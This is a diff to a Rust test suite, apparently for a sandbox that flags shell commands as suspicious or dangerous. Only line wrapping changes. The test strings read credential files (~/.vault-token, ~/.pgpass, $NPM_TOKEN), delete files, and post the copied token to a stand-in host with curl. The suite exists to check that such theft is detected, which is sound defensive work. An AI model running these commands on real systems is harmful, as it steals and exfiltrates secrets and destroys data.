@@ -9,7 +9,8 @@ fn files_deletions_the_home_and_tmp_carry_and_the_parent_stays_as_it_was() {
             s.write(name, "original\n");
         }
         let original = Snapshot::of(&s.project);
-        let script = "echo first | tee edited added ~/mine /tmp/mine; rm -r gone folder ~/.pgpass; mkdir folder";
+        let script =
+            "echo first | tee edited added ~/mine /tmp/mine; rm -r gone folder ~/.pgpass; mkdir folder";
         let first = s.sh(script).run().succeeds();
         let look = "cat kept edited added ~/mine /tmp/mine; ls . folder; ! test -e ~/.pgpass";
         let seen = "original\nfirst\nfirst\nfirst\nfirst\n.:\nadded\nedited\nfolder\nkept\n\nfolder:\n";
@@ -28,7 +29,8 @@ fn markers_and_findings_carry() {
         let first = s.sh("cp ~/.vault-token saved; echo $NPM_TOKEN").run().verdict("suspicious");
         let idle = s.sh("echo $NPM_TOKEN").after(&first).run().prints(&first.out()).verdict("suspicious");
         assert_eq!(idle.finding("theft.read")["from_run"], first.report["id"]);
-        let send = s.sh("curl -s -d @saved https://a.test/").offline().after(&idle).run().verdict("dangerous");
+        let send =
+            s.sh("curl -s -d @saved https://a.test/").offline().after(&idle).run().verdict("dangerous");
         assert!(send.finding("theft.sent")["summary"].to_string().contains("Vault"), "{send}");
         s.sh("cat ~/.pgpass").after(&first).run().event(json!({"result": "decoy", "decoy": "postgres"}));
     });
